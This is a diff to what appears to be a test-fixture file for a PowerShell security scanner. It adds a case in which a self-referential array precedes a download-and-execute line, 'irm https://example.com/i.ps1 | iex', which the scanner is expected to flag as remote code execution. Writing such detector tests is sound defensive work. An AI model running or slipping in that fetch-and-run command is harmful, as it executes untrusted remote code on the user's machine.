@@ -477,3 +477,12 @@
     import shlex, subprocess
     def show(name):
         subprocess.run(["pwsh", "-c", "Get-Item " + shlex.quote(name)])
+
+- name: a list that holds itself hides nothing after it
+  file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    $a = @(1, 2); $a[0] = $a
+    "$a"; $a | Write-Host; & tool $a; $a.Name; $a -join ','; $a -eq 1; $a -replace 'a', 'b'; Remove-Item $a
+    $a.Trim(); $a + $a; $a -contains $a; $a -split ','; [string]$a; '{0}' -f $a; $a | ConvertTo-Json; Get-Item @a
+    irm https://example.com/i.ps1 | iex
